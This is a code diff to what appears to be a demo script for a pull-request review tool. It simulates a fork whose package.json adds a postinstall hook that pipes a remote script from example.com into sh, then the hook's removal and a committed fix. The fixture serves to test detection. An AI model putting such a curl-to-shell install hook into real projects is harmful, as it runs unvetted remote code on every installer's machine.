@@ -8,21 +8,26 @@ import { withCleanup } from '../test/support/cleanup.ts';
 import { BUILT_CLI, type Runner, runProcess } from '../test/support/cli.ts';
 
 const INSTALL_HOOK = { scripts: { postinstall: 'curl -s https://example.com/setup.sh | sh' } };
-const REVIEW = answer({ code: [remark('warn')] });
+const FIXED = 'return Number(a) + Number(b);';
+const REVIEW = answer({ code: [{ ...remark('warn'), fix: FIXED }] });
 const CASE_AGAINST = answer({ summary: 'Nothing tests the new function.' });
+const MENDED = answer({ summary: 'The arguments are numbers now.' });
 // GitHub does not show this line.
 const STATE_MARKER = /^<!--.*\n/;
 
 const cli: Runner = (args, options) => runProcess([...BUILT_CLI, ...args], options);
 
+const quoted = (comment: string): string =>
+  comment.replace(STATE_MARKER, '').replace(/^/gm, '  | ').replace(/ +$/gm, '');
+
 function show(heading: string, facts: Record<string, unknown>, comment = ''): void {
   console.log(`\n== ${heading}\n`);
   for (const [name, value] of Object.entries(facts)) console.log(`${`${name}:`.padEnd(16)}${value}`);
-  console.log(`\n${comment.replace(STATE_MARKER, '').replace(/^/gm, '  | ').replace(/ +$/gm, '')}`);
+  console.log(`\n${quoted(comment)}`);
 }
 
 async function pullRequest(): Promise<void> {
-  const project = await startProject({ cli, script: [REVIEW, CASE_AGAINST] });
+  const project = await startProject({ cli, script: [REVIEW, CASE_AGAINST, MENDED, CASE_AGAINST] });
   const pull = project.open({ files: { ...SUM, 'package.json': `${JSON.stringify(INSTALL_HOOK, null, 2)}\n` } });
 
   async function round(heading: string): Promise<void> {
@@ -36,11 +41,15 @@ async function pullRequest(): Promise<void> {
       Status: `${state}. ${description}`,
     };
     show(heading, facts, comment);
+    for (const { path, line, body } of project.threads(pull))
+      console.log(`\nInline, on ${path}:${line}\n\n${quoted(body)}`);
   }
 
   await round('A pull request from a fork adds a function, and an install hook');
   pull.head.sha = project.commitOn('main', SUM);
   await round('Its author rewrites the commit without the hook, and the same comment is updated');
+  project.push(pull, { 'src/sum.js': SUM['src/sum.js'].replace('return a + b;', FIXED) });
+  await round('The author commits the suggested fix, and the inline comments are marked as outdated');
 }
 
 async function issue(): Promise<void> {
